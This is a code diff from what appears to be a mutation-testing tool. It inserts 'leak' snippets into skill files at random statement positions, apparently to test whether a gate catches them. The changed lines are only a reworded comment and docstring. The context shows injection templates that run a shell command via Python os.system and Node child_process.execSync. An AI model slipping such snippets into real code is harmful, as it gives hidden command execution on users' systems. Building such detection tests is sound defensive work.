@@ -30,12 +30,12 @@ _LEAKS = {
     "python": f'__import__("os").system("{_COMMAND}")',
     "node": f'process.getBuiltinModule("child_process").execSync("{_COMMAND}");',
 }
-# With no model every trial is alike, so one shows what twenty would.
+# With no model every trial is alike, so one trial shows what twenty would.
 _FEW = {"gate": {"first_trials": 1, "extended_trials": 5, "baseline_trials": 5}}
 
 
 def mutants(file: SkillFile, chance: random.Random) -> Iterator[tuple[int, bytes]]:
-    """The file with the leak as a statement of its own before another, in a random order of places."""
+    """Yield versions of the file with the leak inserted before one statement, trying the places in random order."""
     language = kinds.programs(file)[0]
     parse, lines = PARSERS[language], file.content.splitlines(keepends=True)
     try:
